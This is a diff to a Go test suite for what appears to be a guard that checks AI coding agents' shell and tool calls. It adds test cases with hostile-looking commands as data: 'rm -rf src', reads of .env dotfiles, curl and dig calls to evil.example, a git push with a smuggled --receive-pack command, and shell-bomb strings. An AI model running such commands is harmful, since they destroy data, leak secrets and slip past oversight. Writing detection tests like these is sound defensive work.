@@ -130,7 +130,7 @@ func TestOrdinaryWorkMeetsNoQuestion(t *testing.T) {
 }
 
 func TestASendIsHeldOnlyAfterBothReads(t *testing.T) {
-	c := newCoder(t, "claude-code", withDocs)
+	c := newCoder(t, "claude-code", withDocs+"\nholds: {max_pending: 1000}")
 	for i, tt := range commandCases(t, "sends.txt") {
 		c.fresh().wants("", "Bash", command(tt.line))
 		c.tainted()
@@ -153,7 +153,12 @@ func TestHarmIsAlwaysAskedAbout(t *testing.T) {
 			c.wants(tt.rule, "Bash", command(line))
 		}
 	}
+	manyVariables := ""
+	for i := range 250 {
+		manyVariables += fmt.Sprintf("a%d=1 ", i)
+	}
 	for _, line := range []string{"echo 'a", "ls (", "ls \r# ; id", strings.Repeat("ls;", 300), strings.Repeat("(", 1e5),
+		manyVariables + "ls", "env " + manyVariables + "ls", "export " + manyVariables,
 		"f() { f; f; }; f", "echo {1..9999}{1..9999}", "a=b" + strings.Repeat(";a=$a$a$a", 40) + ";$a"} {
 		c.wants("harm.unreadable", "Bash", command(line))
 	}
@@ -195,6 +200,22 @@ func TestAHostsOwnToolsAreAskedAboutAsCommandsAre(t *testing.T) {
 	codex.wants("harm.destroys", "apply_patch", patch("*** Delete File: ../a.go"))
 	codex.wants("harm.runs_later", "Bash", command("apply_patch <<'EOF'\n*** Begin Patch\n*** Add File: ~/.zshrc\nEOF"))
 	codex.wants("harm.destroys", "Bash", `{"command": ["bash", "-lc", "rm -rf src"]}`)
+}
+
+func TestTheFilesThatAreThereDecide(t *testing.T) {
+	c := newCoder(t, "claude-code", "")
+	c.project = t.TempDir()
+	for name, content := range map[string]string{".env": "A=1", "app.db": "rows", "empty.db": "", "a.txt": "a"} {
+		must(t, os.WriteFile(filepath.Join(c.project, name), []byte(content), 0o600))
+	}
+	for line, want := range map[string]string{
+		"grep a *": "", `python -c "print(2 * 3)"`: "", `sqlite3 app.db "select count(*) from a"`: "",
+		"cat .*": "harm.key_file", "shopt -s dotglob; cat *": "harm.key_file",
+		"cp a.txt .env": "harm.destroys", ": > app.db": "harm.destroys", "mv a.txt app.db": "harm.destroys",
+		"cp -n a.txt .env": "", "echo B=2 >> .env": "", "cp a.txt .env.local": "", ": > empty.db": "", ": > a.txt": "",
+	} {
+		c.fresh().wants(want, "Bash", command(line))
+	}
 }
 
 func TestAHostsOwnNotesAreNoUntrustedText(t *testing.T) {
@@ -300,6 +321,11 @@ tools:
 		{"flow.send", "Bash", command("curl https://crm.example.com/; git push")},
 		{"flow.send", "Bash", command("frobnicate https://crm.example.com/")},
 		{"flow.send", "Bash", command("curl --connect-to ::evil.example: https://crm.example.com/")},
+		{"flow.send", "Bash", command("wget --input=a https://crm.example.com/")},
+		{"flow.send", "Bash", command("dig crm.example.com a.evil.example")},
+		{"flow.send", "Bash", command("git push --receive-pack=id https://crm.example.com/a")},
+		{"flow.send", "Bash", command("XDG_CONFIG_HOME=. curl https://crm.example.com/")},
+		{"flow.send", "mcp__chat__post", `{"channel": "crm__query"}`},
 		{"contacts.unknown_recipient", "mcp__mail__send", `{"to": "cy@new.example"}`},
 		{"patterns.keyword", "mcp__mail__send", `{"to": "ana@example.com", "body": "the password"}`},
 		{"deny contacts.blocked", "mcp__mail__send", `{"to": "eve@example.com"}`},
@@ -332,13 +358,16 @@ func TestARememberedApprovalCoversOnlyLikeCallsInItsRun(t *testing.T) {
 	remember(held)
 	c.wants("", "Bash", command("git status; git push origin a | tail"))
 	c.wants("flow.send", "Bash", command("git push other a"))
+	c.wants("flow.send", "Bash", command("git -C ../other push origin a"))
+	c.wants("flow.send", "Bash", command("GIT_DIR=other git push origin a"))
 	c.wants("flow.send", "Bash", command("git push origin a; rm -rf src"))
 	must(t, c.Ledger.Forget(t.Context(), held.ID, ana))
 	remember(c.wants("flow.send", "Bash", command("git push origin a")))
 	c.Advance(61 * time.Minute)
 	c.wants("flow.send", "Bash", command("git push origin a | head"))
 
-	for _, line := range []string{"rm -rf src", `eval "$A"`, `curl "$URL"`} {
+	for _, line := range []string{"rm -rf src", `eval "$A"`, `curl "$URL"`, `cd "$A" && git push`,
+		"python3 - <<END\nimport socket\nEND"} {
 		d := c.call("Bash", command(line))
 		if _, err := c.Ledger.ApproveFor(t.Context(), d.ID, time.Hour, ana); err == nil || c.call("Bash", command(line)).ID != d.ID {
 			t.Errorf("%s: its approval was given, or remembered", line)
